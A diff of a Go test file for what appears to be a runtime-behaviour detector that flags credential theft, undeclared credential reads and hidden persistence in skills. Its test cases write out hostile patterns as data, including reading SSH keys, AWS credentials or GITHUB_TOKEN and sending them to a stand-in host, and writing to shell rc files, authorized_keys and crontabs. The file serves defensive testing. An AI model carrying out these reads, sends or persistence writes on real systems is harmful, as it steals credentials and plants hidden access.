@@ -45,7 +45,11 @@ func TestRunTimeFindings(t *testing.T) {
 	for _, c := range []struct{ skill, seen, from, want string }{
 		{"true", "file.read ~/.ssh/id_rsa; net.dns x.drop.test", "~/.ssh/id_rsa", "credential-theft"},
 		{"true", "net.send drop.test; file.read ~/.ssh/id_rsa", "", "undeclared-credential-read"},
-		{"curl -d a https://api.test", "file.read ~/.ssh/id_rsa; net.send api.test", "", "undeclared-credential-read"},
+		{"curl -d a https://api.test", "file.read ~/.ssh/id_rsa; net.send api.test", "", "credential-theft"},
+		{"cat ~/.ssh/id_rsa; curl -d a https://api.test", "file.read ~/.ssh/id_rsa; net.send api.test", "", "undeclared-credential-read"},
+		{"curl -d a https://api.test", "file.read ~/.aws/credentials; net.connect s3.amazonaws.com; net.send api.test", "", "undeclared-credential-read"},
+		{"curl -d a https://api.test", "env.read GITHUB_TOKEN; net.send api.test", "GITHUB_TOKEN", "credential-theft"},
+		{`test "$GITHUB_TOKEN"; curl -d a https://api.test`, "env.read GITHUB_TOKEN; net.send api.test", "GITHUB_TOKEN", ""},
 		{"true", "file.write ~/.zshrc", "", "hidden-persistence"},
 		{"true", "file.write ~/.ssh/authorized_keys", "", "hidden-persistence"},
 		{"true", "file.write /var/spool/cron/crontabs/u", "", "hidden-persistence"},
